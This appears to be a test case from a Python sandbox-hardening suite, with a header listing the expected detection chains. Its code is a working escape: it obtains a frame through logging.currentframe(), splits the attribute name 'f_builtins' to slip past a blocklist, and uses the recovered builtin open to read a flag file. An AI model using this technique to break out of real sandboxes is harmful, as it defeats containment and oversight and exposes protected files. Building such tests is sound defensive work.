# ---
# title: Have logging hand out a frame
# class: sandbox-escape
# severity: high
# profile: analysis
# expect:
#   hardened: {chain: ["ast:blocklist.member", "preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# The function is public, and no attribute leads to the frame.
import logging
import operator
frame = logging.currentframe()
print(operator.attrgetter("f_" + "builtins")(frame)["open"]("/opt/app-root/flag.txt").read())
